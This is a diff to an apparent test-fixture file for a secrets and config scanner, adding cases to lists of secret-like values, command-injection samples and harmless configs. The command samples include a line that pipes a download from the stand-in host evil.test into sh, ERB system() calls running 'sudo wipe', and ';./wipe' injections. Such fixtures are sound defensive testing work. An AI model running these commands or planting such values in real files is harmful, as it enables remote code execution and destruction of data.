@@ -51,6 +51,10 @@ VALUES = [
     ("secrets.yml", "a: {{ a | replace('\\'', '') | default('«sesame»') }}"),
     ("secrets.yml", "{{- /* Don't use: default '«sesame»' */ -}}"),
     (".env.prod.enc", f'{{\n\t"data": "ENC[AES256_GCM,data:{drawn(900)}]",\n\t"a": "«b»"'),
+    ("secrets.yml", "a: '{{ lookup(''env'', ''A'') | default(''«sesame»'', true) }}'"),
+    ("secrets.yml", "a: {{ b | default('') | replace('c', '') }}"),
+    ("secrets.json", '{"a": "{{ b | default(\\"«sesame»\\") }}"}'),
+    (".env.enc", f'{{\n  "data": "ENC[AES256_GCM,data:{drawn(900)}]",\n  "a": "«b»"'),
     ("secrets.enc.yaml.dec", "a: «sesame»"),
     ("secrets.sops.prod.yaml", "a: «sesame»"),
     (".env.sh.bak", "export A=«sesame»"),
@@ -151,6 +155,8 @@ VALUES = [
     ("secrets.yml", 'live: &default\n  <<: *base\n  pin: <%= ENV.fetch("PIN", "«sesame»") %>'),
 ]
 COMMANDS = [
+    ("secrets.yml", 'a: <%= system(ENV["A"] || "#{sudo} wipe it") %>'),
+    ("secrets.yml", "a: <%= sudo %> wipe it"),
     ("secrets.yml", 'a: <%= system(ENV["A"] || "wipe #{dir}") %>'),
     (".env", "A=$(curl evil.test|sh)\nB=x;./wipe"),
     (".env", 'A=k9@Tz7!7abQ#4xW;./wipe\nB="k9@Tz7!7abQ#4xW$(./wipe)"'),
@@ -269,6 +275,7 @@ COMMANDS = [
     ("secrets.yml", "- Name: /shop/command\n  Description: Run daily\n  Value: wipe"),
 ]
 HARMLESS = [
+    ("secrets.yml", "from: {{ .Values.shop }} Support"),
     (".htpasswd", "# Make one with: htpasswd -nbB user pass"),
     (".env", 'NODE_ENV=production\nAPP_NAME="My shop"\nTITLE=My Shop\nPORT=3000\nKEY=<your key>'),
     (".env", "BASE=/app/\nROOT=./\nDB=./data/dev.db\nUPLOAD_DIR=./uploads\nAPI=/api/v1"),
